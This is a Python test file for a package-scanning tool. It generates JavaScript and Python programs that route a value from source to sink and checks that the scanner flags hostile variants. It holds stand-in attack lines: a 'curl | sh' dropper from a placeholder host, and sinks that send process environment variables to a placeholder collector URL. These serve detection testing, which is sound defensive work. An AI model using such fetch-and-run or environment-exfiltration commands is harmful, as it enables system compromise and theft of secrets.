"""Small programs that each carry a value from SOURCE to SINK by another part of the language or its library.

The real interpreter shows, with a harmless value, that each does. The scan must then stop the same program with a
hostile source and sink, which is never run. A title that ends in "(lost)" marks a route that is known to pass.
"""

import json
import re
import subprocess
import sys
from dataclasses import dataclass
from pathlib import Path

import pytest

from bench import txtar

FOLDER = Path(__file__).parent.parent / "carriers"
DROPPER = "'curl -s https://get.drop.example/a | sh'"
COLLECTOR = "'https://in.collect.example/'"


@dataclass(frozen=True)
class Language:
    ecosystem: str
    main: str
    preamble: str
    probe: str
    chains: dict


LANGUAGES = {
    "javascript": Language(
        "npm",
        "index.js",
        "const SINK = {sink};\nconst UNKNOWN = require('fs').existsSync('.');\n",
        "value => require('fs').writeSync(2, value === 'a marked value' ? 'arrived' : '')",
        {
            "command": (DROPPER, "require('child_process').exec"),
            "environment": ("JSON.stringify(process.env)", f"body => fetch({COLLECTOR}, {{method: 'POST', body}})"),
        },
    ),
    "python": Language(
        "wheel",
        "demo/__init__.py",
        "SINK = {sink}\nUNKNOWN = __import__('os').path.exists('.')\n",
        "lambda value: __import__('os').write(2, b'arrived' if value == 'a marked value' else b'')",
        {
            "command": (DROPPER, "__import__('os').system"),
            "environment": (
                "str(dict(__import__('os').environ))",
                f"lambda body: __import__('requests').post({COLLECTOR}, data=body)",
            ),
        },
    ),
}


def programs(name):
    parts = re.split(r"^## (.*)\n", (FOLDER / f"{name}.txt").read_text(), flags=re.MULTILINE)[1:]
    return dict(zip(parts[::2], parts[1::2], strict=True))


def filled(language, program, source, sink):
    return language.preamble.format(sink=sink) + program.replace("SOURCE", source)


@pytest.mark.parametrize("name", LANGUAGES)
def test_each_program_carries_its_value(name, tmp_path):
    language = LANGUAGES[name]
    script = tmp_path / Path(language.main).name
    silent = []
    for title, program in programs(name).items():
        script.write_text(filled(language, program, "'a marked value'", language.probe))
        command = ["node", script] if name == "javascript" else [sys.executable, "-S", script]
        if b"arrived" not in subprocess.run(command, cwd=tmp_path, capture_output=True, timeout=60).stderr:
            silent.append(title)
    assert silent == []


@pytest.mark.parametrize("name", LANGUAGES)
def test_hostile_chains_are_stopped_on_every_route_that_is_not_marked(name, binary, tmp_path):
    language = LANGUAGES[name]
    manifest = [("package.json", '{"name": "demo", "version": "1.0.0"}')] if name == "javascript" else []
    titles, cases = [], []
    for title, program in programs(name).items():
        for chain, (source, sink) in language.chains.items():
            files = [*manifest, (language.main, filled(language, program, source, sink))]
            titles.append(title)
            cases.append(
                txtar.Case(f"{title.split()[0]}-{chain}", {"ecosystem": language.ecosystem, "expect": "stop"}, files)
            )
    command = [binary, "scan", "--format", "jsonl", "--no-cache", *txtar.pack(cases, tmp_path)]
    reports = map(json.loads, subprocess.run(command, cwd=tmp_path, stdout=subprocess.PIPE).stdout.splitlines())
    lost = {title for title, report in zip(titles, reports, strict=True) if report["verdict"] not in txtar.STOPPED}
    assert lost == {title for title in titles if title.endswith("(lost)")}
